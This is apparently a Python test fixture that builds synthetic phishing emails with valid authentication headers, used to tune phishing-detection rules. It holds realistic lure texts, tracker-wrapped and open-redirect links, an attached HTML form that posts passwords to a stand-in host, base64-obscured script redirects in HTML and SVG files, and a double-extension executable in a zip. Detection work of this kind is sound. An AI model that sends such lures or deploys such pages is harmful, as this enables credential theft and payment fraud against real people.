"""Phishing emails with honest headers: each passes SPF, DKIM and DMARC, and has List-Unsubscribe. Model-written.

The hosts are made up, apart from well-known services. They are strings to parse, never to fetch.
"""

import base64
import io
import json
import zipfile
from email.message import EmailMessage
from email.utils import parseaddr
from functools import cache

from helpers import pdfs, pictures
from helpers.wrapping import b64, packed, pct

READER = "dana.reyes@northwind-traders.com"
FOOTER = '<p><a href="https://privacy.microsoft.com/privacystatement">Privacy Statement</a></p>'


def passing(domain):
    return (
        f"mx.northwind-traders.com; spf=pass smtp.mailfrom={domain}; dkim=pass header.d={domain}; "
        f"dmarc=pass header.from={domain}"
    )


def received(sender, subject, html, *files, results=None, reply_to=None):
    """Each file is a name, a media type and the content. Empty `results` leave the header out."""
    message, domain = EmailMessage(), parseaddr(sender)[1].partition("@")[2]
    if results != "":
        message["Authentication-Results"] = results or passing(domain)
    message["From"], message["To"], message["Subject"] = sender, READER, subject
    message["List-Unsubscribe"] = f"<https://{domain}/unsubscribe?u=8841>"
    if reply_to:
        message["Reply-To"] = reply_to
    message.set_content(html, subtype="html")
    for name, media_type, content in files:
        data = content.encode() if isinstance(content, str) else content
        message.add_attachment(data, *media_type.split("/"), filename=name)
    return bytes(message)


def button(words, label, url):
    return f'<p>Hello,</p><p>{words}</p><p><a href="{url}">{label}</a></p>'


def sailthru(host, url):
    return f"https://{host}/click/29038310.375465/{b64(url)}/62837e441744b810870fefcbBd557ada0"


def mailgun(host, url):
    return f"https://{host}/c/{packed(f'd=1f&r={pct(READER)}&l={pct(url)}')}"


def customer_io(host, url):
    return f"https://{host}/e/c/{b64(json.dumps({'email_id': 'dgTk', 'href': url}))}/9f1c"


def ses(url, host="k7x2.r.us-east-1.awstrack.me"):
    return f"https://{host}/{'L0' if 'awstrack' in host else 'CL0'}/{pct(url)}/1/0100019a-77/Zk8=401"


def sendgrid(host="u48120557.ct.sendgrid.net"):
    return f"https://{host}/ls/click?upn=u001.Zk8-2BqT0cVb7-2FhLw9sPe-3D"


def qr_image(url, name="image001.png"):
    return name, "image/png", pictures.saved(pictures.code(url))


def qr_pdf(url, name):
    return name, "application/pdf", pdfs.drawn(pdfs.pictured_code(url))


def linking_pdf(label, url, name):
    return name, "application/pdf", pdfs.drawn(pdfs.link(label, url))


def page(name, body):
    return name, "text/html", f"<!doctype html><html><body>{body}</body></html>"


def svg(name, content):
    return name, "image/svg+xml", f'<svg xmlns="http://www.w3.org/2000/svg">{content}</svg>'


def zipped(name, member, content=b"MZ\x90\0"):
    with zipfile.ZipFile(data := io.BytesIO(), "w") as archive:
        archive.writestr(member, content)
    return name, "application/zip", data.getvalue()


def password_form(action):
    return f'<form method=post action="{action}"><input name=u value="{READER}"><input type=password name=p></form>'


def atob(text):
    return f"atob('{base64.b64encode(text.encode()).decode()}')"


@cache
def tuning():
    """The rules were written with these at hand."""
    # fmt: off
    return {
        "password expiry": received("IT Service Desk <notify@kestrelworks.net>", "Your password expires today", button("Keep your current password to avoid losing access.", "Keep my password", "https://portal.kestrelworks.net/k") + FOOTER),
        "brand in the name": received("Microsoft 365 <no-reply@arvelo-group.com>", "Action needed", button("Review recent activity.", "Review", "https://arvelo-group.com/r") + FOOTER),
        "held messages": received("Mail Delivery <relay@brightfold.org>", "(7) incoming messages are pending", button("They will be deleted in 24 hours.", "Release messages", f"https://tiendalunares.com/box/#{READER}")),
        "full mailbox": received("Webmail <admin@oakhurst-dental.com>", "Storage notice", button("Your mailbox is almost full and you will stop receiving email.", "Increase storage", "https://pub-3f9a1c0e7b5d4e2f8a6b9c1d0e2f3a4b.r2.dev/index.html")),
        "voicemail": received("Phone System <vm@callbridgeline.com>", "New voicemail from (415) 555-0132", button("Duration 00:47.", "Listen to message", "https://media.callbridgeline.com/p/7712")),
        "shared document": received("Karen Ogilvy <kogilvy@ogilvy-surveyors.co.uk>", "Karen Ogilvy shared a document with you", button("This link only works for you.", "Open", "https://harlowfinch.com/d/77a")),
        "signature request": received("eSign Desk <dse@envelopeflow.net>", "Complete with DocuSign: Agreement.pdf", button("Please review and sign.", "Review document", sendgrid())),
        "payroll": received("Human Resources <hr@peoplefirstnotice.com>", "2027 salary adjustment", button("All employees must acknowledge by Friday.", "View your statement", "https://forms.office.com/r/Xk29sLq")),
        "unusual sign-in": received("Account Team <alerts@norvale.io>", "Unusual sign-in activity", button("If this was not you, secure your account.", "Check activity", sailthru("link.norvale.io", "https://id.norvale.io/s"))),
        "decoy in a copied tracker": received("Updates <news@fennickmedia.com>", "A note for you", button("See the details.", "Continue", sailthru("link.fennickmedia.com", "https://www.microsoft.com/"))),
        "brand's address over a copied tracker": received("Notices <n@tolvane.com>", "Statement", button("Go to", "https://www.chase.com/statements", mailgun("email.tolvane.com", "https://www.chase.com/statements"))),
        "brand's address over an email service": received("Billing <b@marlowpeak.com>", "Receipt 4471", button("Details are at", "www.paypal.com", sendgrid())),
        "copied opaque tracker": received("Support <help@quillanet.com>", "Your account has been suspended", button("Restore it now.", "Restore access", sendgrid("url8812.quillanet.com"))),
        "honest tracker to a tenant": received("Docs <d@pinecrest-llc.com>", "Q4 figures", button("As discussed.", "Open", ses("https://sharepoint-files-login.pages.dev/"))),
        "another sender's tracker": received("Lena <lena@vostrand.com>", "Updated file", button("Here it is.", "Open", sailthru("link.morningbrew.com", "https://caldermoss.com/f/"))),
        "open redirect": received("Notices <n@ebbridge.net>", "Notice 5512", button("Please read.", "Read", f"https://www.tripadvisor.com/out?url={pct('https://wrenhollow.net/a')}")),
        "Google AMP": received("Admin <a@stellmark.org>", "Re-authenticate your account", button("Your session has expired.", "Sign in", "https://www.google.com/amp/s/jorvikpress.com/a")),
        "hacked WordPress site": received("Accounts <ap@delmarfreight.com>", "Remittance advice", button("Payment was sent.", "View remittance", "https://gardenofnora.com/wp-includes/js/od/index.php")),
        "hacked site with the address": received("Scanner <scan@tilbrook-law.com>", "Scan 0042", button("2 pages.", "Open", f"https://www.panaderiasol.es/tmp/?e={b64(READER)}")),
        "taken-over account at a known site": received("Joan Pike <jpike@umich.edu>", "Mailbox upgrade", button("Validate your account or it will be deactivated.", "Click here", "https://helpdesk-form.weebly.com/")),
        "free mailbox": received("Payroll <payroll.dept4471@gmail.com>", "Confirm your direct deposit", button("We could not process it.", "Update details", "https://bit.ly/3xKq9Lm")),
        "parcel fee": received("Parcel Service <info@shipnotice.net>", "We could not deliver your parcel", button("A fee of 1.99 is due.", "Schedule delivery", "https://shipnotice.net/t/99120")),
        "German parcel": received("Paketdienst <info@versandlauf.de>", "Ihr Paket konnte nicht zugestellt werden", button("Bitte zahlen Sie die Zollgebühr.", "Jetzt bezahlen", "https://versandlauf.de/z")),
        "failed payment": received("Member Care <care@streamhelp.co>", "Netflix: update your payment details", button("Your membership is on hold.", "Update now", "https://streamhelp.co/u")),
        "tax refund": received("Revenue Office <r@fiscalnote-mail.org>", "You are eligible for a tax refund", button("Claim it within 48 hours.", "Claim refund", "https://tinyurl.com/4k2m9x7p")),
        "wallet": received("Security <s@coldkeyhub.com>", "Firmware notice", button("Verify your recovery phrase to keep your assets.", "Start", "https://coldkeyhub.com/v")),
        "overdue invoice": received("Mark Ellis <mark@ellis-roofing.com>", "Overdue invoice 20417", button("Please settle it today.", "View invoice", "https://fileharbor-eu.com/i/20417")),
        "new bank account": received("Ana Ruiz <ana@ruiz-metals.com>", "Invoice 8812", "<p>Our bank details have changed. Please send the payment to the new account.</p>", reply_to="ana.ruiz.metals@outlook.com"),
        "callback": received("Order Desk <orders7731@gmail.com>", "Your Norton subscription was renewed", "<p>We charged $399.99. To cancel or get a refund, call +1 (888) 555-0142.</p>"),
        "QR code in an image": received("Security <it@halcyonmsp.com>", "Authenticator setup", "<p>Scan with your phone.</p>" + FOOTER, qr_image("https://tessomark.com/m")),
        "QR code in a PDF": received("Benefits <b@corvane.net>", "Handbook", "<p>See attached.</p>", qr_pdf("https://corvane.net/h", "Handbook.pdf")),
        "link in a PDF": received("Tom Hale <tom@hale-civil.com>", "Bid proposal", "<p>See attached.</p>", linking_pdf("View secure document", "https://brindlecote.com/v", "Proposal.pdf")),
        "attached sign-in page": received("Finance <f@osterlyn.com>", "Statement", "<p>Attached.</p>", page("Statement.html", password_form("https://osterlyn.com/p.php"))),
        "attached page that redirects": received("Fax <fax@dunmere.com>", "3 pages", "<p>Attached.</p>", page("Fax.htm", f"<script>location.href={atob('https://larkfen.com/x')}</script>")),
        "attached SVG that redirects": received("Audio <a@verrow.net>", "Recording", "<p>Attached.</p>", svg("Play.svg", "<script>window.location.replace('https://molvern.com/')</script>")),
        "double extension": received("Sales <s@tarnwell.com>", "PO 7741", "<p>Attached.</p>", zipped("PO7741.zip", "PO7741.pdf.exe")),
    }
    # fmt: on
